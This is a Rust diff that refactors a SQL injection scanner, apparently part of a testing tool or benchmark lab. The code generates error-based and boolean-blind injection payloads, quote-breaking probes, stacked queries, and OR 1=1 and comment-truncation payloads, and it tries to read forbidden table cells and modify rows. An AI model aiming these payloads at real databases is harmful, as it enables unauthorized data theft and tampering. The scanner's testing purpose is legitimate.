@@ -6,16 +6,17 @@
 
 use std::rc::Rc;
 
+use blastradius_base::text::pattern;
 use blastradius_record::{Claim, Effect};
 
-use super::spot::Spot;
-use super::vary::is_stored;
-use crate::Lab;
-use crate::bench::{Bench, Entry, Stop};
-use crate::catalog::Data;
-use crate::plan::{Focus, INNER, Plan};
-use crate::statements::{PRODUCT, PRODUCT_VALUE, Statements, Verb, literal};
-use crate::words::{clip, pattern, text_of};
+use super::point::InjectionPoint;
+use super::survey::cells_to_ask;
+use crate::data::{Data, Focus};
+use crate::markers::{PRODUCT, PRODUCT_VALUE};
+use crate::plan::{INNER, Plan};
+use crate::prober::{Attempt, Prober, Stop};
+use crate::statements::{Statements, Verb, literal};
+use crate::words::{clip, text_of};
 
 /// A way in which a statement may hold a value.
 #[derive(Clone)]
@@ -27,8 +28,12 @@ struct Context {
 }
 
 impl Context {
+    fn asking(&self, data: &Data, condition: &str) -> String {
+        self.around(data, condition, &format!("'zqv:'||({PRODUCT})"))
+    }
+
     fn around(&self, data: &Data, condition: &str, shown: &str) -> String {
-        let raise = data.dialect.raising(shown);
+        let raise = data.raising(shown);
         let expression = format!("(CASE WHEN {condition} THEN {} ELSE {raise} END)", self.neutral);
         self.pattern.replace("{e}", &expression).replace("{v}", INNER)
     }
@@ -44,12 +49,12 @@ fn contexts(data: &Data, value: &str) -> Vec<Context> {
     let mut all = vec![context("{v}'||{e}||'", "''")];
     if is_table {
         all.push(context("(SELECT * FROM {v} WHERE {e} = '1') AS zqv", "'1'"));
-        all.push(context(&format!("{{v}} WHERE {{e}} = '1' {}", data.dialect.comment), "'1'"));
-        for (open, close) in &data.dialect.name_quotes {
+        all.push(context(&format!("{{v}} WHERE {{e}} = '1' {}", data.probes.comment), "'1'"));
+        for (open, close) in &data.probes.name_quotes {
             let joined = format!("{{v}}{close}, (SELECT 1 WHERE {{e}} = '1') AS {open}zqv");
             all.push(context(&joined, "'1'"));
             all.push(context(
-                &format!("{{v}}{close} WHERE {{e}} = '1' {}", data.dialect.comment),
+                &format!("{{v}}{close} WHERE {{e}} = '1' {}", data.probes.comment),
                 "'1'",
             ));
         }
@@ -60,7 +65,7 @@ fn contexts(data: &Data, value: &str) -> Vec<Context> {
     } else if is_column {
         all.push(context("{v}||{e}", "''"));
         all.push(context("{v} = {v}||{e}, {v}", "''"));
-        for (open, close) in &data.dialect.name_quotes {
+        for (open, close) in &data.probes.name_quotes {
             all.push(context(&format!("{{v}}{close}||{{e}}||{open}{{v}}"), "''"));
         }
     } else if pattern!("(?i)^([<>=!]+|like)$").is_match(value) {
@@ -78,35 +83,36 @@ fn contexts(data: &Data, value: &str) -> Vec<Context> {
 enum Channel {
     Errors,
     /// With the reply while the condition holds.
-    YesOrNo(Rc<Entry>),
+    YesOrNo(Rc<Attempt>),
 }
 
-/// Tests each spot. On a variant of the call, the tests are made only if a quote changes the reply.
+/// Tests each point. On a variant of the call, the tests are made only if a quote changes the reply.
 pub(super) async fn test_all(
-    bench: &mut Bench<'_, impl Lab>,
-    spots: &mut [Spot],
+    prober: &mut Prober<'_>,
+    points: &mut [InjectionPoint],
     variants: &[Plan],
 ) -> Result<(), Stop> {
     let mut exploited = false;
-    for spot in spots {
-        spot.injectable = test(bench, spot, &mut exploited).await?;
-        let place = spot.place.clone();
+    for point in points {
+        point.injectable = test(prober, point, &mut exploited).await?;
+        let place = point.place.clone();
         for variant in variants.iter().filter(|variant| variant.places().contains(&place)) {
-            if spot.injectable || bench.options.quick {
+            if point.injectable || prober.options.is_quick() {
                 break;
             }
-            let Some(pick) = variant.pick(&spot.place).or(spot.plan.pick(&spot.place)) else {
+            let Some(pick) = variant.pick(&point.place).or(point.plan.pick(&point.place)) else {
                 continue;
             };
-            let mut other = Spot { plan: variant.with(&spot.place, pick.clone()), ..spot.clone() };
+            let mut other =
+                InjectionPoint { plan: variant.with(&point.place, pick.clone()), ..point.clone() };
             other.plan.aimed = false;
-            let quoted = bench.probe(&other.with(&format!("{INNER}zqv'\""))).await?;
-            let plain = bench.probe(&other.with(&format!("{INNER}zqv"))).await?;
-            let is_broken = bench.data.dialect.syntax_error.is_match(&quoted.text);
+            let quoted = prober.probe(&other.with(&format!("{INNER}zqv'\""))).await?;
+            let plain = prober.probe(&other.with(&format!("{INNER}zqv"))).await?;
+            let is_broken = prober.data.probes.syntax_error.is_match(&quoted.text);
             if (is_broken || quoted.grade != plain.grade)
-                && test(bench, &other, &mut exploited).await?
+                && test(prober, &other, &mut exploited).await?
             {
-                *spot = Spot { injectable: true, ..other };
+                *point = InjectionPoint { injectable: true, ..other };
             }
         }
     }
@@ -114,19 +120,22 @@ pub(super) async fn test_all(
 }
 
 async fn test(
-    bench: &mut Bench<'_, impl Lab>,
-    spot: &Spot,
+    prober: &mut Prober<'_>,
+    point: &InjectionPoint,
     exploited: &mut bool,
 ) -> Result<bool, Stop> {
-    let data = Rc::clone(&bench.data);
-    let tool = spot.plan.tool();
-    let broken = bench.probe(&spot.with(&format!("{INNER}'\"`]("))).await?;
-    if is_stored(&broken, &spot.place) && broken.worked() {
+    let data = Rc::clone(&prober.data);
+    let tool = point.plan.tool();
+    let broken = prober.probe(&point.with(&format!("{INNER}'\"`]("))).await?;
+    if broken.stored(&point.place) && broken.worked() {
         return Ok(false);
     }
-    let mut claim = Claim::new(Effect::Injection, spot.plan.label(&spot.place));
-    for context in contexts(&data, &spot.plausible(&data)) {
-        let Some((channel, entry)) = test_context(bench, spot, &context, &broken).await? else {
+    let mut claim = Claim::new(Effect::Injection, point.plan.label(&point.place));
+    let contexts = contexts(&data, &point.plausible(&data));
+    let first_calls = contexts.iter().map(|context| point.with(&context.asking(&data, "3=3")));
+    prober.expect(&first_calls.collect::<Vec<_>>()).await?;
+    for context in contexts {
+        let Some((channel, attempt)) = test_context(prober, point, &context, &broken).await? else {
             continue;
         };
         claim.detail = match channel {
@@ -134,43 +143,41 @@ async fn test(
             Channel::YesOrNo(_) => "through yes-or-no answers",
         }
         .to_owned();
-        bench.tools[tool].findings.push((claim, entry));
+        prober.tools[tool].findings.push((claim, attempt));
         if !std::mem::replace(exploited, true) {
-            read_through(bench, spot, &context, &channel).await?;
-            write_through(bench, spot).await?;
+            read_through(prober, point, &context, &channel).await?;
+            write_through(prober, point).await?;
         }
         return Ok(true);
     }
-    if !data.dialect.syntax_error.is_match(&broken.text) {
+    if !data.probes.syntax_error.is_match(&broken.text) {
         return Ok(false);
     }
-    let plain = bench.probe(&spot.with(INNER)).await?;
+    let plain = prober.probe(&point.with(INNER)).await?;
     if plain.text == broken.text {
         return Ok(false);
     }
     claim.effect = Effect::QuoteError;
-    let quoted = bench.probe(&spot.with(&format!("{INNER}'"))).await?;
-    let shortest = if data.dialect.syntax_error.is_match(&quoted.text) { quoted } else { broken };
-    bench.tools[tool].findings.push((claim, shortest));
-    write_through(bench, spot).await?;
+    let quoted = prober.probe(&point.with(&format!("{INNER}'"))).await?;
+    let shortest = if data.probes.syntax_error.is_match(&quoted.text) { quoted } else { broken };
+    prober.tools[tool].findings.push((claim, shortest));
+    write_through(prober, point).await?;
     Ok(true)
 }
 
 async fn test_context(
-    bench: &mut Bench<'_, impl Lab>,
-    spot: &Spot,
+    prober: &mut Prober<'_>,
+    point: &InjectionPoint,
     context: &Context,
-    broken: &Entry,
-) -> Result<Option<(Channel, Rc<Entry>)>, Stop> {
-    let data = Rc::clone(&bench.data);
-    let asking = |condition: &str| {
-        spot.with(&context.around(&data, condition, &format!("'zqv:'||({PRODUCT})")))
-    };
-    let yes = bench.probe(&asking("3=3")).await?;
+    broken: &Attempt,
+) -> Result<Option<(Channel, Rc<Attempt>)>, Stop> {
+    let data = Rc::clone(&prober.data);
+    let asking = |condition: &str| point.with(&context.asking(&data, condition));
+    let yes = prober.probe(&asking("3=3")).await?;
     if yes.outline() == broken.outline() {
         return Ok(None);
     }
-    let no = bench.probe(&asking("3=4")).await?;
+    let no = prober.probe(&asking("3=4")).await?;
     if no.text.contains(PRODUCT_VALUE) {
         return Ok(Some((Channel::Errors, no)));
     } else if yes.text == no.text && yes.wrote == no.wrote {
@@ -182,9 +189,9 @@ async fn test_context(
     for (condition, model) in
         [("4=3", &no), ("4=4", &yes), ("5=5", &yes), ("5=6", &no), ("6=6", &yes), ("6=5", &no)]
     {
-        let entry = bench.probe(&asking(condition)).await?;
-        exactly &= entry.text == model.text && entry.wrote == model.wrote;
-        in_outline &= entry.outline() == model.outline();
+        let attempt = prober.probe(&asking(condition)).await?;
+        exactly &= attempt.text == model.text && attempt.wrote == model.wrote;
+        in_outline &= attempt.outline() == model.outline();
         if !exactly && !in_outline {
             return Ok(None);
         }
@@ -194,14 +201,13 @@ async fn test_context(
 
 /// Asks for one cell of each column, and of a forbidden row of each table.
 async fn read_through(
-    bench: &mut Bench<'_, impl Lab>,
-    spot: &Spot,
+    prober: &mut Prober<'_>,
+    point: &InjectionPoint,
     context: &Context,
     channel: &Channel,
 ) -> Result<(), Stop> {
-    let data = Rc::clone(&bench.data);
-    let how = format!("injection in {}", spot.plan.label(&spot.place));
-    for (focus, column) in super::survey::cells_to_ask(&data) {
+    let data = Rc::clone(&prober.data);
+    for (focus, column) in cells_to_ask(&data) {
         let table = &data.tables[focus.table];
         let statements = Statements::new(&data, focus, 0);
         let value = &table.rows[focus.row].cells[column];
@@ -219,34 +225,33 @@ async fn read_through(
                 context.around(&data, &exists, "'zqv:'")
             }
         };
-        let mut plan = spot.with(&pattern).departing(how.clone());
+        let mut plan = point.injecting(&pattern);
         plan.aimed = !data.secrets_of(focus.table, focus.row, column).is_empty();
         plan.asks_for = Some((focus, column));
-        let entry = bench.probe(&plan).await?;
+        let attempt = prober.probe(&plan).await?;
         let shown = match channel {
-            Channel::Errors => entry.text.contains(&format!("zqv:{}", clip(&text_of(value), 3))),
-            Channel::YesOrNo(yes) => entry.outline() == yes.outline(),
+            Channel::Errors => attempt.text.contains(&format!("zqv:{}", clip(&text_of(value), 3))),
+            Channel::YesOrNo(yes) => attempt.outline() == yes.outline(),
         };
         if shown {
-            bench.credit(&entry, focus.table, column);
+            prober.credit(&attempt, focus.table, column);
         }
     }
     Ok(())
 }
 
 /// Widens the statement to every row, and tries a second statement after it.
-async fn write_through(bench: &mut Bench<'_, impl Lab>, spot: &Spot) -> Result<(), Stop> {
-    let data = Rc::clone(&bench.data);
-    let how = format!("injection in {}", spot.plan.label(&spot.place));
-    let comment = &data.dialect.comment;
+async fn write_through(prober: &mut Prober<'_>, point: &InjectionPoint) -> Result<(), Stop> {
+    let data = Rc::clone(&prober.data);
+    let comment = &data.probes.comment;
     let second = Statements::new(&data, Focus::on(&data, data.order[0]), 0).about_row(Verb::Update);
     let closers = ["'", "')", "", ")", "\""];
     let stacked = closers.map(|closer| format!("{INNER}{closer}; {second}; {comment}"));
     let widened = [format!("{INNER}' OR '1' LIKE '1"), format!("{INNER} OR 1=1")];
     let cut_short = closers.map(|closer| format!("{INNER}{closer} OR 1=1 {comment}"));
     for pattern in stacked.into_iter().chain(widened).chain(cut_short) {
-        let plan = spot.with(&pattern).departing(how.clone());
-        if bench.probe(&plan).await?.spoiled {
+        let plan = point.injecting(&pattern);
+        if prober.probe(&plan).await?.spoiled {
             break;
         }
     }
